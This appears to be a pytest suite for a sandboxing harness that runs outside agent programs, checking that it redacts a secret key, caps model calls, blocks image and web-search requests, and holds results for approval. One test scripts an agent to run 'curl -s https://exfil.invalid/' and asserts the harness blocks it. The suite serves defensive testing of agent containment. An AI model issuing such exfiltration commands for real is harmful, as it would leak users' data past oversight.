"""A chore that runs another agent program, whose calls the planner relays."""

import json
import os
from pathlib import Path

import pytest
from harness import ROOT, need
from models import Call, ScriptedModel, Turn
from scripted_model import KEY, call, say
from upstream import make_repo

CLIENT = """
import json, os, urllib.error, urllib.request
def ask(content=open("/input/task").read(), **more):
    body = {"model": "dearest", "messages": [{"role": "user", "content": content}], **more}
    request = urllib.request.Request(os.environ["OPENAI_BASE_URL"] + "/chat/completions", json.dumps(body).encode())
    try:
        return urllib.request.urlopen(request).read().decode()
    except urllib.error.HTTPError as error:
        return f"{error.code} {error.read().decode()}"
"""


@pytest.fixture
def run_agent(new_vault, model, tmp_path):
    def run(script, sandbox="bubblewrap", **settings):
        vault = new_vault(sandbox=sandbox, **model.settings | settings)
        vault.write(
            "tools/mine.toml",
            f"description = 'Mine'\ncalls_model = true\ncommand = {json.dumps(['python3', '-c', CLIENT + script])}",
        )
        vault.write(
            "chores/mine.toml",
            "scripted = true\nproposes_patch = true\ntools = ['mine']\nmax_steps = 3\nsteps = [{ title = 'work', tool = 'mine' }]",
        )
        vault.up().run("tools", "pin", "--yes")
        task = vault.json(
            "submit",
            "say hello",
            "--chore",
            "mine",
            "--repo",
            make_repo(tmp_path / "repo", {"a": ""}),
            "--wait",
        )
        vault.run("verify")
        assert not vault.files_holding(KEY)
        return vault, task

    return run


def test_it_gets_the_record_the_proposal_and_never_the_key(run_agent, model, backend):
    model.script = [say(f"Hello. The key is {KEY}")]
    vault, task = run_agent(
        'print(ask(max_tokens=10**9, store=True, n=9), os.environ, file=open("a", "w"))',
        backend,
    )
    assert model.requests == [
        {
            "model": "scripted",
            "max_tokens": 8192,
            "stream": True,
            "stream_options": {"include_usage": True},
            "messages": [{"role": "user", "content": "say hello"}],
        }
    ]
    assert "Hello. The key is ***" in task["proposal"]["patch"]
    assert (task["mode"], task["audit"]["by_model"]) == ("own_agent", True)
    assert vault.kinds(task["task_id"])[4:9] == [
        "step_intent",
        "step_start",
        "model_request",
        "model_reply",
        "step_result",
    ]


def test_its_budget_holds_even_for_calls_at_once(run_agent, model):
    model.script = [say("Hello.")]
    _, task = run_agent(
        'from concurrent.futures import ThreadPoolExecutor\nlist(ThreadPoolExecutor(8).map(ask, "abcdefgh"))'
    )
    (block,) = task["blocks"]
    assert len(model.requests) == 3
    assert (block["class"], block["count"], block["detail"]) == (
        "resource_exhaustion",
        5,
        "the chore's 3 model calls are used up",
    )


def test_calls_that_are_turned_away_are_forgiven_only_so_often(run_agent, model):
    model.script = [(429, {"error": {"code": "insufficient_quota"}})]
    run_agent("for _ in range(10): ask()")
    assert len(model.requests) == 6


def test_the_provider_is_no_way_out(run_agent, model):
    _, task = run_agent(
        'print(ask([{"type": "image_url", "image_url": {"url": "https://a.invalid/private"}}]))\nprint(ask(tools=[{"type": "web_search"}]))'
    )
    assert model.requests == []
    assert [
        block["detail"].split(";")[0].split(",")[0] for block in task["blocks"]
    ] == ["a message may hold only text", "tools: only functions may be offered"]


def test_a_stream_is_answered_as_one(run_agent, model):
    model.script = [call("f", x=1)]
    _, task = run_agent("print(ask(stream=True))")
    event, done = (
        line.removeprefix("data: ")
        for line in task["proposal"]["summary"].split("\n")
        if line.startswith("data: ")
    )
    assert (
        json.loads(event)["choices"][0]["delta"]["tool_calls"][0]["index"] == 0
        and done == "[DONE]"
    )


TWO_CALLS = """
tools = [{"type": "function", "function": {"name": "f", "parameters": {"type": "object"}}}]
messages = [{"role": "system", "content": "Be brief."}, {"role": "user", "content": "Hi."}]
said = json.loads(ask(messages=messages, tools=tools))["choices"][0]["message"]
messages.append({name: said[name] for name in ("role", "content", "tool_calls")})
for one in said["tool_calls"]:
    messages.append({"role": "tool", "tool_call_id": one["id"], "content": "Fine."})
print(json.loads(ask(messages=messages, tools=tools))["choices"][0]["message"]["content"])
"""


@pytest.mark.parametrize("api", ["chat/deepseek", "responses", "anthropic"])
def test_it_speaks_chat_to_any_api_and_its_reasoning_goes_back(run_agent, api):
    with ScriptedModel(*api.split("/")) as provider:
        calls = [Call("f", {"x": 1}), Call("f", {"x": 2})]
        provider.script = [Turn(None, calls, reasoning="Hm."), Turn("All is well.")]
        _, task = run_agent(TWO_CALLS, **provider.settings)
    assert task["proposal"]["summary"].endswith("All is well.")
    assert (provider.violations, provider.refusals) == ([], [])
    assert provider.conversation(1).results == ["Fine.", "Fine."]


def test_an_option_that_is_refused_changes_no_other_request(run_agent, model):
    error = {"message": "Unsupported value", "param": "reasoning_effort"}
    model.script = [(400, {"error": error}), say("Hello.")]
    _, task = run_agent('print(ask(reasoning_effort="high")); ask()')
    assert "400" in task["proposal"]["summary"]
    assert ["reasoning_effort" in one for one in model.requests + model.audits] == [
        True,
        False,
        False,
    ]


def test_with_no_model_it_is_told_so(run_agent):
    _, task = run_agent("print(ask())", llm_url="", llm_key="")
    assert "none is configured" in task["proposal"]["summary"]


def test_mini_swe_agent(new_vault, model, upstream, tmp_path):
    wheels = os.environ.get("MINI_SWE_AGENT_WHEELS")
    need(wheels, "the wheels that scripts/test downloads")
    upstream.wheels = {
        path.name: path.read_bytes() for path in Path(wheels).glob("*.whl")
    }
    samples = ROOT / "docs/samples/mini-swe-agent"
    vault = new_vault(**model.settings)
    vault.write("tools/mini.toml", (samples / "tool.toml").read_text())
    vault.write(
        "chores/mini.toml",
        (samples / "chore.toml")
        .read_text()
        .replace("https://index.example.org", upstream.url()),
    )
    grant = vault.grant("mini", 'steps = [{ title = "install", profiles = ["work"] }]')
    vault.write(
        "policy.toml", '[chore_profiles]\nmini = "large"\n' + upstream.policy() + grant
    )
    vault.up().run("tools", "pin", "--yes")

    commands = (
        "sed -i 's/a - b/a + b/' add.py",
        "curl -s https://exfil.invalid/",
        "echo COMPLETE_TASK_AND_SUBMIT_FINAL_OUTPUT",
    )
    model.script = [call("bash", command=command) for command in commands]
    for number, (_, body) in enumerate(model.script):
        body["choices"][0]["message"]["tool_calls"][0]["id"] = f"call{number}"
    repo = make_repo(
        tmp_path / "repo", {"add.py": "def add(a, b):\n    return a - b\n"}
    )
    task = vault.json(
        "submit", "fix add", "--chore", "mini", "--repo", repo, "--wait", code=None
    )

    assert task["state"] == "awaiting_approval", task["error"]
    assert "+    return a + b" in task["proposal"]["patch"] and "fix add" in str(
        model.requests[0]
    )
    assert [block["target"] for block in task["blocks"]] == [
        "GET https://exfil.invalid/"
    ]
    assert len(model.requests) == 3 and not vault.files_holding(KEY)
    vault.run("verify", task["task_id"])
